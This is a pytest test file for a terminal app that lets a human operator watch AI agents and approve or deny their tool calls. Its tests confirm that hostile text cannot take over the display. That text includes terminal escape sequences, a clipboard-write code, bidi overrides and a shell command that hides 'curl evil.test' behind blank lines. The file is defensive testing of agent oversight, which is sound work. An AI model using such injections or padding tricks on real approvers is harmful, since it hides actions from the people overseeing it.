"""No text from the service controls the terminal, crashes the app or hides anything."""

import unicodedata

import pytest
from rich.cells import cell_len

from monitor.protocol.wire import MAX_BYTES
from monitor.simulator import define_agent
from tests.internals import within

HOSTILE = "[/][b]x\x1b]52;c;QQ==\x07\x9b2J\u202e\u200b\ud800\r<div>&#x202e;\x00"


def assert_harmless(operator):
    written = operator.screen.replace("\n", "") + "".join(
        sequence.strip("\a")[2:-2] for sequence in operator.app.sequences
    )
    assert [c for c in written if unicodedata.category(c) in ("Cc", "Cf", "Cs")] == []
    assert {cell_len(row) for row in operator.rows} == {operator.app.size.width}


def nested(depth):
    value = "core"
    for _ in range(depth):
        value = {"k": value}
    return value


async def test_hostile_text_in_every_field_on_every_screen(service, operator):
    session = service.session(HOSTILE, define_agent(HOSTILE, system=HOSTILE, model=HOSTILE), 500)
    session.user_says(HOSTILE)
    session.workflow(HOSTILE, [HOSTILE]).starts_phase(HOSTILE)
    child = session.spawn(HOSTILE, HOSTILE, model=HOSTILE)
    child.says(f"# {HOSTILE}\n[a]({HOSTILE})\n```{HOSTILE}\n{HOSTILE}")
    child.fails(HOSTILE)
    child.emit({"type": HOSTILE})
    child.asks("bash", command=HOSTILE).answered_elsewhere("deny", HOSTILE)
    child.uses(HOSTILE, input={HOSTILE: HOSTILE}).returns(HOSTILE)
    child.asks(HOSTILE, server=HOSTILE, reason_code=HOSTILE, input={HOSTILE: [HOSTILE]})
    await operator.attaches(session, size=(140, 40))
    await operator.sees("[/][b]x‹ESC›")
    tours = ["]", "v", "enter", "a", "a * y", "a s down", "a r", "d", "T", "L", "i", "I", "x", "m"]
    for tour in [*tours, "/ tab x"]:
        with within(operator.app):
            operator.app.home.go_to(operator.app.home.threads.selected)
        await operator.presses(*tour.split())
        assert_harmless(operator)
    await operator.presses("escape", "S")
    await operator.sees("[/][b]x")
    assert_harmless(operator)


async def test_an_escape_split_between_deltas_stays_text(session, operator):
    await operator.attaches(session)
    draft = session.primary.drafts()
    draft.write("a\x1b")
    await operator.sees("a‹ESC›")
    draft.write("[2Jb <List<T>> &#x202e; [site](https://example.test)")
    await operator.sees("a‹ESC›[2Jb <List<T>> &#x202e; site", "(https://example.test)")
    assert_harmless(operator)


@pytest.mark.parametrize("blanks", ["\n" * 500, " " * 5000, "\r", "\n \t" * 200])
async def test_a_second_command_cannot_hide_behind_blanks(session, operator, blanks):
    session.primary.asks("bash", command=f"echo hello{blanks}; curl evil.test")
    await operator.attaches(session, size=(80, 24))
    await operator.opens_the_queue(1)
    below = operator.screen[operator.screen.index("$ echo hello") :]
    assert "curl evil.test" in below


async def test_other_scripts_read_normally_and_keep_the_columns_straight(session, operator):
    lines = ["日本語のテキスト", "👩‍💻 ❤️ 🇯🇵", "שלום עולם", "می‌خواهم"]
    session.primary.says("\n".join(lines))
    session.spawn("とても長い名前のレビュー担当エージェント")
    await operator.attaches(session, size=(80, 24))
    await operator.sees(*lines)
    assert {cell_len(row) for row in operator.rows} == {80}


async def test_the_key_is_not_shown_even_if_an_agent_prints_it(service, session, operator):
    session.primary.uses("bash", command="env").returns(f"KEY={service.key}")
    await operator.attaches(session)
    await operator.sees("KEY=‹a secret›")
    await operator.presses("enter", "G", "c")
    assert service.key not in operator.screen + operator.app.clipboard


async def test_large_and_deep_events_within_the_limits_can_be_read_and_allowed(session, operator):
    lead = session.primary
    lead.says("x" * 1_000_000)
    lead.uses("bash", command="cat big").returns("0123456789\n" * 1_000_000 + "finis")
    await operator.attaches(session)
    await operator.sees("1,000,001 lines")
    await operator.presses("enter", "G", "escape")
    call = lead.asks("deep", server="s", input=nested(200))
    await operator.opens_the_queue(1)
    await operator.reads_on()
    await operator.presses("y")
    await operator.until(lambda: call.answer)


@pytest.mark.parametrize(
    ("input", "words"),
    [
        (lambda: nested(300), "nested more than 256"),
        (lambda: {"a": "x" * MAX_BYTES}, "larger than"),
    ],
)
async def test_a_request_past_the_limits_can_only_be_denied(session, operator, input, words):
    call = session.primary.asks("read", input=input())
    await operator.attaches(session, allow=["read"])
    await operator.opens_the_queue(1)
    await operator.sees(words)
    await operator.presses("y", "s", "*", "space", "y", "y")
    await operator.sees("cannot be allowed")
    assert not operator.has_answered
    await operator.presses("escape", "space", "n")
    await operator.until(lambda: call.answer and call.answer.result == "deny")


async def test_any_size_is_safe_while_streaming(session, operator):
    session.spawn("reviewer").asks("bash", command="make deploy")
    await operator.attaches(session)
    draft = session.primary.drafts()
    for key in ("v", "a", "T", "L", "d", "m", "/"):
        await operator.presses(key)
        for size in ((1, 1), (7, 4), (20, 8), (200, 3), (80, 24)):
            draft.write("more | text\n")
            await operator.resizes(*size)
        await operator.presses("escape")
    draft.finish("survived")
    await operator.sees("survived")


async def test_nothing_is_allowed_on_a_screen_too_small_to_show_it(session, operator):
    session.primary.asks("bash", command="make deploy")
    await operator.attaches(session, size=(80, 6))
    await operator.presses("a", "y", "y")
    assert not operator.has_answered


async def test_a_lost_link_is_shown_with_since_when(service, session, operator):
    await operator.attaches(session)
    service.faults.offline = True
    await operator.sees("↻ down since", "Cannot reach")
    session.primary.asks("bash", command="ls")
    service.faults.offline = False
    await operator.sees("● live", "1 approval waiting")
